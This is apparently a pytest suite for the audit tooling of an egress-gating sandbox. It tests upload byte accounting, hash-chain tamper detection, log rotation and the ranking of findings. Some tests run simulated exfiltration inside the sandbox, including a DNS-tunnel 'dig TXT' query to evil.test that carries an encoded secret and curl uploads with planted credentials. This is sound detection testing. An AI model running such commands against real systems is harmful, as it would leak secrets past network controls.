"""`audit report`, `verify` and `tail`."""

import base64
import gzip
import hashlib
import json
import os
import re
import signal
import subprocess
from pathlib import Path

import pytest

from world import logs
from world.daemon import Daemon
from world.registries import Mirror
from world.run import eventually

KEYED = "credentials: {api: {hosts: api.test, env: KEY, from: {command: [echo, made-up-secret]}}}\n"


def report(world, *words):
    run = world.outgate("audit", "report", "--format", "json", *words)
    assert run.status == 0, run.stderr
    return json.loads(run.stdout)


def findings(world, log):
    return [(one["kind"], one["subject"]) for one in report(world, log.path)["sessions"][0]["findings"]]


def sample(count=4):
    return list(logs.chained(record for n in range(count) for record in logs.request(n + 1, "api.test", "/", 10)))


def test_body_bytes_are_what_the_origins_received(world):
    received = {}

    def count(name, parts):
        received.setdefault(name, 0)
        for part in parts:
            received[name] += len(part)
            yield part

    def socket_origin(request):
        request.accept_websocket()
        list(count("ws.test", iter(request.wire.some, b"")))

    api, h2 = world.origin("api.test"), world.http2_origin("h2.test")
    world.origin("ws.test", handler=socket_origin)
    world.origin("cut.test", handler=lambda request: list(count("cut.test", request.parts())))
    world.server("db.test").listen(9000, lambda wire: list(count("db.test", iter(wire.some, b""))))
    rules = "api.test, h2.test, cut.test, {host: ws.test, websocket: true}, {host: 'db.test:9000', tunnel: tcp}"
    sandbox = world.sandbox(f"{KEYED}allow: [{rules}]")
    key = f"Authorization: Bearer {sandbox.shell('printf %s $KEY')}"

    sandbox.ask("api.test", "/plain", "POST", key, b"a" * 70001)
    with sandbox.tls("api.test") as wire:
        wire.send(f"POST /chunked HTTP/1.1\r\nHost: api.test\r\n{key}\r\nTransfer-Encoding: chunked\r\n\r\n")
        for chunk in (b"b" * 3000, b"c" * 7, b""):
            wire.send_chunk(chunk)
        wire.read_reply()
    sandbox.ask("api.test", "/?leak=" + "q" * 2000)
    sandbox.http2("h2.test").ask("https://h2.test/", "PUT", body=b"d" * 200003)
    with sandbox.tls("ws.test") as wire:
        upgrade = "Connection: Upgrade\r\nUpgrade: websocket\r\nSec-WebSocket-Key: bWFkZS11cC1tYWRlLXVwIQ=="
        assert wire.ask("ws.test", fields=upgrade).status == 101
        wire.send_frame(b"e" * 100, mask=b"mask")
        eventually(lambda: received.get("ws.test") == 106)
    with sandbox.connect("db.test", 9000) as wire:
        wire.send(b"f" * 5555)
        eventually(lambda: received.get("db.test") == 5555)
    with sandbox.tls("cut.test") as wire:
        wire.send(b"PUT / HTTP/1.1\r\nHost: cut.test\r\nContent-Length: 900000\r\n\r\n" + b"g" * 40000)
        eventually(lambda: received.get("cut.test"))
    sandbox.end()

    (session,) = report(world, sandbox.log.path)["sessions"]
    uploads = {(one["host"], one["account"]): one for one in session["uploads"]}
    assert 40000 >= uploads.pop(("cut.test", "anonymous"))["body_bytes"] >= received["cut.test"]
    assert {key: one["body_bytes"] for key, one in uploads.items()} == {
        ("api.test", "api"): sum(len(request.body) for request in api.requests),
        ("api.test", "anonymous"): 0,
        ("h2.test", "anonymous"): len(h2.requests[0].body),
        ("ws.test", "anonymous"): received["ws.test"],
        ("db.test", "(unseen)"): received["db.test"],
    }
    assert uploads["api.test", "anonymous"]["bytes"] > 2000 and session["findings"] == session["unfinished"] == []
    hashes = [body["sha256"] for body in uploads["api.test", "api"]["bodies"]]
    assert hashes == [hashlib.sha256(request.body).hexdigest() for request in api.requests[:2]]
    text = world.outgate("audit", "report", "--details", sandbox.log.path).stdout
    assert re.search(r"api\.test +api +2 +[\d,]+ +73,008\n", text) and hashes[0] in text and "No findings" in text


def test_findings_come_most_serious_first(world):
    world.origin("api.test", "docs.test")
    mirror = Mirror(world)
    mirror.npm("left", "1.0.0")
    label = base64.b32encode(b"The launch is on Friday!!").decode()
    run = world.run(
        f"{KEYED}allow: [api.test, {{host: docs.test, upload: 1kB}}, {{packages: npm, registry: '{mirror.url}'}}]",
        f"""head -c 5000 /dev/zero | curl -s --data-binary @- https://docs.test/
        curl -s {mirror.url}left/-/left-1.0.0.tgz; curl -s -X PUT {mirror.url}note
        dig TXT {label}.t.evil.test; curl -s -H "Authorization: Bearer $KEY" https://docs.test/
        for n in 1 2; do curl -s -H 'X-Api-Key: sk-planted' -d secret https://api.test/files; done""",
    )
    assert findings(world, run.log) == [
        ("foreign_credential", "api.test"),
        ("misplaced_credential", "docs.test"),
        ("dns_tunnel", "evil.test"),
        ("mirror_write", "mirror.test"),
        ("budget_spent", "upload"),
    ]
    (session,) = report(world, run.log.path)["sessions"]
    assert "POST api.test/files as foreign:" in session["findings"][0]["evidence"][0]
    assert (session["denials"][0]["reason"], session["denials"][0]["count"]) == ("foreign_credential", 2)
    assert [(one["name"], one["version"]) for one in session["packages"]] == [("left", "1.0.0")]


@pytest.mark.parametrize(
    "names, flagged",
    [
        ([f"{hashlib.sha256(bytes([n])).hexdigest()[:20]}.evil.test" for n in range(4)], True),
        ([f"w{n}.evil.test" for n in range(32)], True),
        (["a1b2" * 13 + ".evil.test"], True),
        (["images-prod.6aa30f8b08e16409b46e0173d6de2f56.r2.storage.test", "d111111abcdef8.cloudfront.net"], False),
        ([f"{name}.corp.test" for name in ("telemetry", "updates", "authentication", "content-delivery", "a")], False),
    ],
)
def test_which_names_look_like_a_tunnel(world, names, flagged):
    run = world.run("allow: []", "dig " + " ".join(names))
    assert findings(world, run.log) == ([("dns_tunnel", "evil.test")] if flagged else [])


def test_a_crossing_under_way_at_a_kill_is_unfinished_and_not_zero(world):
    api = world.origin("api.test")
    daemon = Daemon(world)
    sandbox = daemon.sandbox("s", "allow: [api.test]")
    with sandbox.tls("api.test") as wire:
        wire.send("PUT /big HTTP/1.1\r\nHost: api.test\r\nContent-Length: 99\r\n\r\npart")
        eventually(lambda: api.requests)
        daemon.stop(signal.SIGKILL)
    (session,) = report(world, sandbox.log.path)["sessions"]
    assert session["ended"] is None and session["unfinished"][0]["request"] == "PUT api.test/big"
    assert ">= 0" in world.outgate("audit", "report", "--details", sandbox.log.path).stdout
    verified = world.outgate("audit", "verify", sandbox.log.path)
    assert verified.status == 1 and "`s` has no end" in verified.stdout


FORMS = {
    "gzip": gzip.compress,
    "two gzip members": lambda data: gzip.compress(data[:700]) + gzip.compress(data[700:]),
    "CRLF and blank lines": lambda data: data.replace(b"\n", b"\r\n\r\n"),
    "byte-order mark and no last line feed": lambda data: b"\xef\xbb\xbf" + data[:-1],
}


@pytest.mark.parametrize("form", FORMS)
def test_other_forms_read_like_the_clean_file(world, form):
    clean = world.write("clean", "".join(sample(2000)))
    data = FORMS[form](clean.read_bytes())
    (world.home / "other").write_bytes(data)
    for verb in (["report"], ["verify"], ["suggest"], ["tail", "--no-follow", "-n", "9999"]):
        wanted = world.outgate("audit", *verb, "clean")
        for got in (
            world.outgate("audit", *verb, "other"),
            world.execute([world.outgate_path, "audit", *verb, "-"], stdin=data),
        ):
            assert (got.status, got.stdout, got.stderr) == (0, wanted.stdout, "")


def test_bad_lines_are_named_and_the_rest_is_reported(world):
    lines = list(logs.chained([*logs.request(1, "a.test"), {"type": "novel"}, *logs.request(2, "api.test", "/", 7)]))
    lines[1], lines[-1] = "x" * 3_000_000 + "\n", lines[-1][:30]
    world.write("log", "".join(lines))
    made = report(world, "log")
    told = {(problem["line"], problem["problem"][:24]) for problem in made["problems"]}
    assert {(2, "this line is damaged or "), (4, "a record of type `novel`"), (7, "this line is damaged or ")} <= told
    assert [(one["host"], one["bytes"]) for one in made["sessions"][0]["uploads"]] == [
        ("api.test", 87),
        ("(unknown)", 80),
    ]
    assert made["sessions"][0]["findings"][0]["kind"] == "broken_chain"
    assert "log:4: a record of type" in world.outgate("audit", "report", "log").stderr


def test_what_is_no_log_gets_a_clear_error(world):
    world.write("log", "".join(sample()))
    world.write("policy.yaml", "allow:\n  - api.test\n")
    for words, cause in (
        (["missing"], "cannot open missing"),
        ([world.write("empty/notes", "no log").parent], "there is no audit log in"),
        (["policy.yaml"], "is not an audit log"),
        (["log", "--session", "other"], "no record is of the session `other`"),
        (["log", "--format", "pdf"], "--format"),
    ):
        run = world.outgate("audit", "report", *words)
        assert run.status == 2 and cause in run.stderr and run.stdout == ""


def test_a_sandboxs_text_stays_text_on_a_terminal(world):
    world.write("log", logs.hostile())
    for verb in (["report"], ["report", "--format", "json"], ["tail", "--no-follow"], ["replay", "--allow", "a.test"]):
        run = world.outgate("audit", *verb, "log")
        assert "<script>" in run.stdout and re.fullmatch("[ -~\n]*", run.stdout + run.stderr)
        assert "\n- " not in run.stdout
    page = world.outgate("audit", "report", "--format", "html", "log").stdout
    assert page.count("<script") == 1 and "<img" not in page and "&#60;script&#62;" in page


CHANGES = {
    "edited": (lambda lines: [*lines[:2], lines[2].replace(":90", ":9"), *lines[3:]], "log:3: this record was edited"),
    "removed": (lambda lines: lines[:3] + lines[4:], "log:4: record 4 was removed"),
    "reordered": (lambda lines: [*lines[:3], lines[4], lines[3], *lines[5:]], "log:4: record 4 was removed or moved"),
    "repeated": (lambda lines: lines[:4] + lines[3:], "log:5: record 4 is repeated"),
    "beheaded": (lambda lines: lines[2:], "log:1: it starts at record 3"),
    "cut short": (lambda lines: lines[:-1], "was cut short"),
    "torn": (lambda lines: [*lines[:-1], lines[-1][:50]], "log:10: this line is damaged"),
    "emptied": (lambda lines: [], "no records"),
}


@pytest.mark.parametrize("change", CHANGES)
def test_verify_finds_the_first_change(world, change):
    alter, message = CHANGES[change]
    world.write("log", "".join(alter(sample())))
    run = world.outgate("audit", "verify", "log")
    assert run.status == 1 and message in run.stdout


def test_only_the_head_exposes_a_rewritten_chain(world):
    run = world.run("allow: []", "dig no.test")
    head = re.search("last hash (.*)", run.stderr)[1]
    assert world.outgate("audit", "verify", "--head", head, run.log.path).stdout.startswith("intact and closed")
    world.write("forged", "".join(sample()))
    world.write("both", "".join(sample()) + run.log.path.read_text())
    assert world.outgate("audit", "verify", "forged").status == 0
    assert [world.outgate("audit", "verify", "--head", head, name).status for name in ("forged", "both")] == [1, 1]


def test_rotated_files_are_one_log_in_any_order(world):
    lines = sample()
    world.write("whole", "".join(lines))
    world.write("log", "".join(lines[4:]))
    (world.home / "log.1.gz").write_bytes(gzip.compress("".join(lines[:4]).encode()))
    assert report(world, "log", "log.1.gz", "./log") == report(world, "whole")
    assert world.outgate("audit", "verify", "log", "log.1.gz").status == 0
    assert report(world, "log")["sessions"][0]["findings"] == []


def test_the_sample_of_format_1_is_reported(world):
    made = report(world, Path(__file__).parents[1] / "fixtures/audit-1.jsonl")
    assert made["problems"] == [] and made["sessions"][0]["uploads"] and made["sessions"][0]["denials"]


def test_tail_filters_and_follows_rotation(world):
    world.origin("api.test")
    daemon = Daemon(world)
    sandbox = daemon.sandbox("s", "allow: [GET api.test]")
    sandbox.ask("api.test", "/before", "PUT")
    words = [world.outgate_path, "audit", "tail", "--verdict", "deny", "--host", "api.*", sandbox.log.path]
    tail = world.spawn(words, stdout=subprocess.PIPE)
    assert re.fullmatch(
        rb"[\d:.]{12}  s +deny   http     PUT api.test/before: request_not_allowed\n", tail.stdout.readline()
    )
    sandbox.log.path.rename(world.logs / "old")
    sandbox.ask("api.test", "/allowed")
    sandbox.lookup("other.test")
    sandbox.ask("api.test", "/old", "PUT")
    daemon.process.send_signal(signal.SIGHUP)
    eventually(sandbox.log.path.exists)
    sandbox.ask("api.test", "/new", "PUT")
    assert b"/old" in tail.stdout.readline() and b"/new" in tail.stdout.readline()


@pytest.mark.parametrize("no_color", ["", "1"])
def test_colour_is_for_terminals_unless_it_is_declined(world, no_color):
    world.write("log", "".join(sample()))
    world.env["NO_COLOR"] = no_color
    screen, terminal = os.openpty()
    assert world.spawn([world.outgate_path, "audit", "tail", "--no-follow", "log"], stdout=terminal).wait(30) == 0
    shown = os.read(screen, 65536)
    os.close(screen), os.close(terminal)
    assert b"allow" in shown and (b"\x1b[32mallow" in shown) == (b"\x1b" in shown) == (not no_color)


def test_the_head_also_exposes_unnumbered_records_and_a_fork(world):
    lines, other = sample(), list(logs.chained([*logs.request(1, "api.test", "/", 10), *logs.request(9, "b.test")]))
    head = hashlib.sha256(lines[-1].strip().encode()).hexdigest()
    world.write("unnumbered", "".join(re.sub('"seq":.,', "", line) for line in other) + "".join(lines))
    for name, part in (("start", lines[:3]), ("fork", other[3:-1]), ("rest", lines[3:])):
        world.write(name, "".join(part))
    given = (["start", "rest"], ["unnumbered"], ["start", "fork", "rest"])
    assert [world.outgate("audit", "verify", "--head", head, *files).status for files in given] == [0, 1, 1]


def test_a_copy_is_not_counted_twice(world):
    (world.home / "log.gz").write_bytes(gzip.compress(world.write("log", "".join(sample())).read_bytes()))
    made = report(world, "log.gz", "log")
    assert made["sessions"] == report(world, "log")["sessions"] and made["problems"][0]["file"] == "log.gz"
